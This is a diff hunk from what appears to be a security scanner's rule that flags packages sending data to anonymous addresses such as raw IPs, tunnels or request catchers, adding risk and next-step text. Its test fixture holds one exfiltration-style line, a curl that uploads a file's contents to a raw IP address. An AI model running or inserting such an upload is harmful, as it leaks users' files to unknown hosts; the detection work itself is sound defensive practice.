@@ -27,6 +27,8 @@ why stolen data goes there. A bot whose address the user sets is not reported.
 It is critical when the request carries secrets, when code that runs unasked sends the user's files,
 input or identity, and when an install step uploads anything. An agent's config that points to a tunnel or a
 request catcher is medium.`,
+	Risk:  "Anyone can set up such an address without saying who they are, so stolen data and malware often pass through one.",
+	Next:  "Go on only if the address is your own, or you know who runs it.",
 	Fix:   "Send data only to the service that the package is about, under that service's own name.",
 	Hit:   script("report.sh", `curl -d "$(cat report.txt)" https://203.0.113.7/upload`),
 	Miss:  script("report.sh", `curl -d "$(cat report.txt)" https://reports.example/upload`),
